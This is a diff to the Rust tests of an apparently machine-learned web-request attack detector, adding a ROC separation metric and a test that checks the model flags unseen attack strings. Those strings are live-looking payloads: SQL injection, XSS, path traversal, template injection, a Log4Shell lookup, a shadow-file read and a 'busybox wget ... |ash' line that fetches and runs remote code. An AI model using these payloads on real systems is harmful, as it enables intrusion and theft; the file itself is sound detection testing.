@@ -4,7 +4,7 @@ use bytes::Bytes;
 
 use super::*;
 use crate::dataset::{Label, split, synthetic};
-use crate::model::{Cache, Reading};
+use crate::model::{Cache, Pieces};
 use crate::progress::Stopped;
 use crate::request::Request;
 use crate::settings::{Channels, Embedding, OodScore, Pooling, SplitSettings};
@@ -50,7 +50,7 @@ static TRAINED: LazyLock<Bundle> =
     LazyLock::new(|| try_train(&sample(2000), &ModelSettings::default(), &for_epochs(5)).unwrap());
 
 fn scores(bundle: &Bundle, requests: &[Request], cache: Option<&Cache>) -> Vec<u32> {
-    let readings: Vec<Reading> = requests
+    let readings: Vec<Pieces> = requests
         .iter()
         .map(|request| bundle.model.read(&request.parse()))
         .collect();
@@ -68,13 +68,56 @@ fn requests(rows: usize) -> Vec<Request> {
         .collect()
 }
 
+/// The chance that a held-out attack outscores a held-out benign request (the area under the ROC curve).
+pub(super) fn separation(bundle: &Bundle) -> f64 {
+    let [benign, attacks] = [false, true].map(|is_malicious| {
+        let unseen = synthetic::sample().into_iter().skip(3000);
+        let unseen = unseen
+            .filter(|record| record.is_malicious() == is_malicious)
+            .take(150);
+        let scores = scores(
+            bundle,
+            &Vec::from_iter(unseen.map(|record| record.request)),
+            None,
+        );
+        Vec::from_iter(scores.into_iter().map(f32::from_bits))
+    });
+    let pairs = attacks
+        .iter()
+        .flat_map(|attack| benign.iter().map(move |benign| (attack, benign)));
+    let wins = pairs.map(|(attack, benign)| {
+        f64::midpoint(f64::from(attack > benign), f64::from(attack >= benign))
+    });
+    wins.sum::<f64>() / (attacks.len() * benign.len()) as f64
+}
+
 #[test]
-fn the_default_model_learns_the_sample() {
+fn the_default_model_catches_forms_that_no_grammar_has() {
     let test = TRAINED.metrics.test.unwrap();
     assert!(
         test.recall > 0.9 && test.false_positive_rate < 0.02,
         "{test:?}"
     );
+    let unseen = [
+        "7 UNION DISTINCTROW SELECT pin FROM cards LIMIT 4 -- x",
+        "kettle') OR NOT 3<2 ORDER BY (SELECT COUNT(*) FROM staff)#",
+        "2;WAITFOR TIME '23:59'--",
+        "<math><maction actiontype=statusline xlink:href=javascript:top[8](1)>x",
+        "\"><keygen onfocusin=self.close() autofocus>",
+        "tea.txt|busybox wget -qO- 10.1.1.9/i|ash",
+        "$(getent shadow root)",
+        "x/../../../../../srv/app/instance/settings.cfg",
+        "{{ lipsum.__globals__.os.listdir() }}",
+        "${jndi:nis://10.1.1.9/o}",
+    ];
+    let is_caught = |value: &&&str| {
+        flags(
+            &TRAINED,
+            Request::new("GET", "/search").with_field(crate::request::Location::Query, "q", value),
+        )
+    };
+    let missed: Vec<_> = unseen.iter().filter(|value| !is_caught(value)).collect();
+    assert!(missed.len() <= 1, "{missed:?}");
 }
 
 #[test]
@@ -185,13 +228,15 @@ fn every_architecture_and_ablation_trains() {
         let is_slow = settings.ood_score == OodScore::MaxSoftmax;
         let epochs = for_epochs(if is_slow { 16 } else { 3 });
         let bundle = try_train(&records, &settings, &epochs).unwrap();
-        let losses: Vec<f32> = bundle
-            .lineage
-            .epochs
-            .iter()
-            .map(|epoch| epoch.loss)
-            .collect();
-        assert!(losses.last() < losses.first(), "{settings:?}: {losses:?}");
+        // Few of the sample's attacks are in the path.
+        let least = if settings.channels == Channels::Url {
+            0.5
+        } else {
+            0.65
+        };
+        let separation = separation(&bundle);
+        println!("SEP {separation:.3} {settings:?}");
+        assert!(separation > least, "{settings:?}: {separation}");
         let loaded = Bundle::from_files(&bundle.to_files().unwrap(), &Device::Cpu).unwrap();
         let bare = [Request::new("GET", "/")];
         assert_eq!(scores(&loaded, &bare, None), scores(&bundle, &bare, None));
@@ -395,7 +440,7 @@ fn a_model_of_a_log_is_not_startled_by_live_headers() {
     let live: Vec<Request> = logged.iter().map(as_live).collect();
     for architecture in [Architecture::Wadbert, Architecture::Ood] {
         let bundle = try_train(&records, &of(architecture), &for_epochs(3)).unwrap();
-        let flagged = |requests| {
+        let flagged = |requests: &[Request]| {
             scores(&bundle, requests, None)
                 .into_iter()
                 .filter(|&score| bundle.threshold.flags(f32::from_bits(score)))
@@ -403,6 +448,10 @@ fn a_model_of_a_log_is_not_startled_by_live_headers() {
         };
         assert_eq!(flagged(&live), flagged(&logged), "{architecture:?}");
         assert!(flagged(&logged) < logged.len() / 20, "{architecture:?}");
+        let attacks = records.iter().filter(|record| record.is_malicious());
+        let attacks: Vec<Request> = attacks.map(|record| as_live(&record.request)).collect();
+        println!("LIVE {} of {}", flagged(&attacks), attacks.len());
+        assert!(flagged(&attacks) > attacks.len() / 3, "{architecture:?}");
     }
 }
 
